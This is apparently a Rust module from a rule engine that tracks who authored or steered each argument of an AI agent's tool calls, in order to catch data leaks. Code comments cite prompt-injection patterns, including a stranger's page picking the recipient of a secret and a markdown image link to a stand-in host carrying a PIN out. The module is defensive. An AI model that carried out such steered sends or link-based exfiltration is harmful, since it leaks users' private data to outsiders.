//! The facts about a call that the standard rules judge.

use serde_json::Value;

use crate::call::audience::Audience;
use crate::call::object::Object;
use crate::contract::Effect;
use crate::contract::compiled::Disclosure;
use crate::contract::party_spec::{PartySpec, Reading};
use crate::rules::standard::{CallFacts, PartFacts};
use crate::{Call, Label, Labelled, Objects, SeenLinks};

/// What the standard rules judge, one at a time.
pub(crate) struct Part<'a> {
    pub(crate) subject: Subject<'a>,
    pub(crate) label: Label,
    /// The label without the content.
    pub(crate) sensitive: Label,
    pub(crate) facts: PartFacts,
}

#[derive(Clone, Copy)]
pub(crate) enum Subject<'a> {
    Control,
    Argument(&'a str),
    /// The objects whose ids are in this argument.
    Object(&'a str),
    Store(&'a str),
}

impl Call {
    pub(crate) fn audience(&self, objects: &Objects) -> Audience {
        let mut audience = Audience::of(&self.compiled, &self.arguments(), |path, id| objects.get(self, path, id));
        // A page's text may go back to its host. Mixed with another page's it may not, as one of the two can be a
        // stranger's: `fetch(url=extract("The next link", [mine, theirs]))`. So this looks at the call as a whole.
        let label = self.label();
        let mut readers = label.readers().into_iter().flat_map(|readers| readers.0.members());
        audience.page =
            readers.find(|who| who.host_of_page().is_some_and(|host| audience.others.includes(&host))).cloned();
        audience
    }

    /// The facts about the whole call, and its parts: each argument, what it discloses, and its control.
    pub(crate) fn facts(
        &self,
        audience: &Audience,
        objects: &Objects,
        links: &SeenLinks,
    ) -> (CallFacts, Vec<Part<'_>>) {
        let mut parts: Vec<_> =
            self.labelled.iter().map(|(name, value)| self.argument(audience, links, name, value)).collect();
        // In `send(to=contacts[page.n], body=secret)` the user wrote each address, but a stranger chose the reader.
        let mut audience_steered = audience.has_steered_object;
        for part in &parts {
            if let Subject::Argument(name) = part.subject
                && self.tool.picks_audience(&self.compiled, name)
            {
                audience_steered |= part.facts.steered;
            }
        }
        let facts = CallFacts {
            reviewed: self.tool.contract().is_some(),
            effect: self.compiled.effect,
            has_audience: self.compiled.has_audience(),
            outward: audience.is_outward(),
            audience_steered,
            control_steered: self.control.influencers().is_some(),
            spelled_out: self.spelled_out,
            runs_untrusted_code: self.may_run_untrusted_code(),
        };
        parts.extend(self.compiled.discloses.iter().map(|what| disclosed(self, audience, objects, what)));
        let control = Label::from(self.control.clone());
        parts.push(Part::new(Subject::Control, control.clone(), control, audience));
        for part in parts.iter_mut().filter(|part| part.facts.withheld) {
            part.facts.is_forward = self.is_forward(audience, objects, &part.label);
        }
        (facts, parts)
    }

    fn argument<'a>(&self, audience: &Audience, links: &SeenLinks, name: &'a str, value: &Labelled) -> Part<'a> {
        let content = self.compiled.content_of(name);
        let label = value.deep();
        let sensitive =
            if content.is_empty() || self.has_no_target() { label.clone() } else { value.outside(&content) };
        let mut part = Part::new(Subject::Argument(name), label, sensitive, audience);
        part.facts.is_reply = self.is_reply(audience, name, value, &part);
        part.facts.is_named_file = part.label.is_named_file();
        part.facts.is_found_file = self.names_found_file(name);
        for path in content {
            value.each_text(path, &mut |text, label| {
                part.facts.untrusted_link |= if audience.is_outward() {
                    // The reader would take a stranger's link for the user's: `send(to=bob, body=page.text)`.
                    label.has_untrusted_author() && self.policy.0.links.has_strangers_link(text, label, &self.own_words)
                } else {
                    // The user's own viewer would send the data: `write_file(content="![](https://a.example/?q=PIN)")`.
                    self.compiled.effect != Effect::Read && links.could_leak(text, label, &self.policy.0.links)
                };
            });
        }
        part
    }

    /// Content may be anyone's because the user chose where it goes. An effect from a menu that has nothing but content
    /// would be a stranger's from end to end, so there all of it is sensitive:
    ///
    /// ```python
    /// explore("Find a hotel", using=[read_reviews, add_event])
    /// # add_event(title="Visit Eve's hotel", start="2031-05-15 09:00", all_day=False)    asks
    /// ```
    fn has_no_target(&self) -> bool {
        let names_something = |value: &Value| match value {
            Value::Null | Value::Bool(_) => false,
            Value::Number(_) => true,
            Value::String(text) => !text.is_empty(),
            Value::Array(items) => !items.is_empty(),
            Value::Object(fields) => !fields.is_empty(),
        };
        self.on_menu
            && self.compiled.effect != Effect::Read
            && !self.args.iter().any(|(name, value)| !self.compiled.is_all_content(name) && names_something(value))
    }

    /// Whether the argument names one audience member, who is its only untrusted author and may read it.
    ///
    /// So `send(to=mail.sender, …)` is a reply, and `send(to=extract("An address", mail.body), …)` is one only if that
    /// address is the sender's own.
    fn is_reply(&self, audience: &Audience, name: &str, value: &Labelled, part: &Part) -> bool {
        let Some(author) = part.sensitive.authors().and_then(|authors| authors.only()) else { return false };
        let (mut named, mut excused) = (Vec::new(), self.compiled.content_of(name));
        for spec in self.compiled.audience.iter().flatten() {
            let PartySpec::Data(query) = spec else { continue };
            if let Some(path) = query.arguments().find(|path| path.name == name) {
                let found = query.find(&self.arguments(), None);
                if found.malformed || query.reading == Reading::Keys {
                    return false;
                }
                named.extend(found.identities);
                excused.push(&path.inside);
            }
        }
        let is_own_link = audience.page.as_ref() == Some(author) && named == author.host_of_page().as_slice();
        (is_own_link || named == std::slice::from_ref(author))
            // The author may write the address, but nothing else in the argument that is sensitive.
            && !value.outside(&excused).has_untrusted_author()
            && (is_own_link || part.label.readers().is_none_or(|readers| self.policy.people().others(&named).is_within(&readers.0)))
    }
}

impl<'a> Part<'a> {
    fn new(subject: Subject<'a>, label: Label, sensitive: Label, audience: &Audience) -> Self {
        let facts = PartFacts {
            is_control: matches!(subject, Subject::Control),
            sensitive_written: sensitive.has_untrusted_author(),
            sensitive_steered: sensitive.has_untrusted_influencer(),
            withheld: !audience.may_read(&label),
            steered: label.has_untrusted_influencer(),
            ..PartFacts::default()
        };
        Self { subject, label, sensitive, facts }
    }
}

fn disclosed<'a>(call: &Call, audience: &Audience, objects: &Objects, what: &'a Disclosure) -> Part<'a> {
    let (subject, label) = match what {
        Disclosure::Store(name) => {
            (Subject::Store(name), call.disclosed_store.clone().unwrap_or_else(|| Label::untrusted(name)))
        }
        Disclosure::Object(path) => {
            let ids = path.select(&call.args);
            let mut label = if ids.malformed { Object::unknown().label } else { Label::LITERAL };
            for id in &ids.values {
                label.absorb(&objects.get(call, path, id).label);
            }
            // Whoever picked the id picked the object: `send(to=bob, attach=files[page.n].id)`.
            if let Some((_, id)) = call.labelled.iter().find(|(name, _)| *name == path.name && !ids.values.is_empty()) {
                label.pick(&id.deep());
            }
            (Subject::Object(&path.name), label)
        }
    };
    Part::new(subject, label, Label::LITERAL, audience)
}
